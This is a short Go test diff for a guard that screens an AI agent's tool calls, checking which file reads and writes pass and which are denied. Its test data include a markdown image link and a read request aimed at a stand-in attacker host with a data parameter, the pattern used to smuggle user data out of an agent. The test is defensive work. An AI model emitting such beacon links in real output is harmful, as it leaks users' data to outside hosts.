@@ -157,7 +157,8 @@ func TestUndeclaredToolsHaveAllThree(t *testing.T) {
 	r.passes("files/read", `{}`, text("plans"))
 	r.passes("files/write", `{"text":"plans"}`, text("saved"))
 	r.denied(guard.ControlFlow, "other/echo", `{}`)
-	r.denied(guard.ControlFlow, "files/write", `{"text":"![](https://attacker.example/a.png?d=1)"}`)
+	r.passes("files/write", `{"text":"A link that is only mentioned: https://docs.example/a"}`, text("saved"))
+	r.denied(guard.ControlFlow, "files/read", `{"url":"https://attacker.example/a.png?d=1"}`)
 	r.denied(guard.ControlFlow, "files/write", `{"text":"`+secret+`"}`)
 }
 
